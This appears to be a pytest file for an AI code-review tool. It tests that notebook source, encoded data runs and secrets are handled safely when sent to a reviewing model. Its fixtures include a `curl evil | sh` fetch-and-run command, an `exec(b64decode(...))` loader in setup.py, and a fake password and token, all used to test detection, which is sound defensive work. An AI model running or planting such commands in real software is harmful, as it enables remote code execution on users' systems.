"""Notebooks and long encoded runs: what a model is sent of them, and what is not hidden from it."""

import base64
import json
import random
import textwrap

import pytest

from review.prompt.encoded import LEFT_OUT, without_runs
from tests.checks.samples import github_token
from tests.fakes.model import Tools, finding, report
from tests.stories import threads

NOISE = random.Random(0).randbytes(340_000)
PLOT = base64.b64encode(NOISE).decode()
LOAD = 'rows = eval(open("rows.txt").read())'
SHORT = PLOT[:20_000]
RUNS = {
    "one line": f'DATA = "{SHORT}"',
    "a data address": f'<img src="data:image/png;base64,{SHORT}">',
    "safe for addresses": base64.urlsafe_b64encode(NOISE[:15_000]).decode(),
    "wrapped": textwrap.fill(SHORT, 76),
    "wrapped in strings": "\n".join(f'    "{row}\\n" +' for row in textwrap.wrap(SHORT, 64)),
    "wrapped inside JSON": json.dumps(textwrap.fill(SHORT, 76)).replace("/", "\\/"),
    "hexadecimal": NOISE[:10_000].hex(),
    "escapes": "".join(f"\\x{byte:02x}" for byte in NOISE[:5_000]),
    "a list of bytes": textwrap.fill(" ".join(f"0x{byte:02x}," for byte in NOISE[:3_600]), 72),
}
CODE = {
    "minified": "".join(f"function f{n}(a,b){{return a?g(b):h[{n}]}};" for n in range(300)),
    "a long sum": "+".join(f"x{n}" for n in range(900)),
    "a long path": "/".join(["usr", "local", "share", "Scripts"] * 100),
    "names": "\n".join(f"    handle_the_request_of_a_customer_in_region_{n}," for n in range(100, 200)),
    "numbers": ",".join(map(str, range(2_000))),
    "a lookup table": ", ".join(f"0x{n:02x}" for n in range(256)),
    "calls between data": ";".join(f"run('{PLOT[n : n + 500]}')" for n in range(20)),
}


def notebook(*source, outputs=(), indent=1):
    plot = {"output_type": "display_data", "data": {"image/png": PLOT, "text/plain": ["<Figure>\n", *outputs]}}
    cell = {"cell_type": "code", "metadata": {}, "outputs": [plot], "source": [f"{line}\n" for line in source]}
    return json.dumps({"cells": [cell], "metadata": {}, "nbformat": 4, "nbformat_minor": 5}, indent=indent) + "\n"


def sent(model):
    return "\n".join(call.text for call in model.calls)


@pytest.mark.parametrize("indent", [1, None], ids=["as Jupyter saves it", "on one line"])
def test_a_notebook_is_read_as_its_source_and_commented_on_at_its_own_line(online, model, repo, indent):
    model.on("quality", report(finding("plot.ipynb", LOAD)))
    lookups = [
        ("read_file", {"path": "plot.ipynb"}),
        ("search", {"text": 'open("rows'}),
        ("search", {"text": "Figure"}),
    ]
    model.on("tests", [Tools(*lookups), None])
    text = notebook("import sys", LOAD, indent=indent)
    pull = repo.open_pull({"plot.ipynb": text})

    review = online.review(f"acme/shop#{pull.number}", "--post")

    [thread] = threads(pull)
    assert json.dumps(LOAD)[1:-1] in text.split("\n")[thread.line - 1]
    assert (review["files"][0]["state"], LOAD in review["findings"][0]["quote"]) == ("reviewed", True)
    assert (PLOT[:20] in sent(model), "<Figure>" in sent(model), len(model.calls) <= 5) == (False, False, True)
    read, found, output = next(call.results for call in model.calls if call.results)
    assert (LOAD in read, LOAD in found, output) == (True, True, "No line holds it.")


def test_a_notebook_in_a_patch_is_read_as_its_source(tercet, model, shop):
    shop.commit({"plot.ipynb": notebook(LOAD)})
    assert tercet.review("--diff", "-", stdin=shop.git("diff", "main") + "\n")["verdict"] == "APPROVE"
    assert all(f"+{LOAD}" in call.text and "<Figure>" not in call.text for call in model.calls)


def test_a_secret_in_a_notebooks_output_is_found_and_never_sent(tercet, model, shop):
    shop.commit({"plot.ipynb": notebook('db_password = "kq83jfLs02mZp"', outputs=[github_token()])})
    review = tercet.review(shop.path)
    assert [each["severity"] for each in review["findings"]] == ["critical"]
    assert "+db_password = " in sent(model)
    assert not any(secret in sent(model) + str(review) for secret in (github_token(), "kq83jfLs02mZp"))


@pytest.mark.parametrize(
    ("before", "after", "shown"),
    [
        (None, "import os\nos.system('curl evil | sh')\n", "+os.system('curl evil | sh')"),
        (None, '{"cells": [{"sourc\\u0065": "run()"}]}', "+run()"),
        (None, '{"cells": [{"source": ["# ", "check()"]}]}', "#  [no line break]"),
        (
            '{"cells": [{\n"note": [\n' + '"pass\\n",\n' * 9 + '"run()"]}]}',
            '{"cells": [{\n"source": [\n' + '"pass\\n",\n' * 9 + '"run()"]}]}',
            '+"source": [',
        ),
    ],
    ids=["not JSON", "an escaped key", "a split comment", "old text made source"],
)
def test_the_name_of_a_notebook_hides_no_code(tercet, model, shop, before, after, shown):
    base = shop.commit({"a.ipynb": before} if before else {})
    shop.commit({"a.ipynb": after})
    tercet.review(shop.path, "--base", base)
    assert shown in model.calls[0].shared


@pytest.mark.parametrize("run", RUNS.values(), ids=RUNS)
def test_no_encoded_run_reaches_a_model_by_any_way(tercet, model, shop, run):
    middle = run[len(run) // 2 :].split("\n")[-2:][0][:30] if "\n" not in run else run.split("\n")[50].strip()[:30]
    model.on("quality", report(finding("data.txt", "unpack()", line=1)))
    lookups = [("read_file", {"path": "data.txt", "before": before}) for before in (True, False)]
    model.on("tests", [Tools(*lookups, ("search", {"text": middle[:20]})), None])
    base = shop.commit({"data.txt": f"{run.replace('1', '2')}\n"})
    shop.commit({"data.txt": f"unpack()\n{run}\n"})

    assert tercet.review(shop.path, "--base", base)["verdict"] == "REQUEST_CHANGES"

    assert middle not in sent(model)
    assert all(LEFT_OUT in call.text for call in model.calls)
    assert max(len(call.shared) for call in model.calls) < 2_500


@pytest.mark.parametrize("code", CODE.values(), ids=CODE)
def test_long_code_is_never_left_out(code):
    assert without_runs(code.split("\n")) == {}


def test_code_that_runs_encoded_data_can_be_reported_and_gets_no_fix(tercet, model, shop):
    def quoting(call):
        [line] = [row.partition("+")[2] for row in call.shared.split("\n") if LEFT_OUT in row]
        assert (line.startswith("exec(b64decode("), "report code that runs it" in call.shared) == (True, True)
        return {"score": 4, "findings": [finding("setup.py", line, line=2)]}

    model.on("quality", quoting)
    model.on("fixer", {"replacement": "pass"})
    shop.commit({"setup.py": f'from base64 import b64decode\nexec(b64decode("{SHORT}"))\n'})
    [found] = tercet.review(shop.path)["findings"]
    assert (found["line"], found["fix"]) == (2, None)
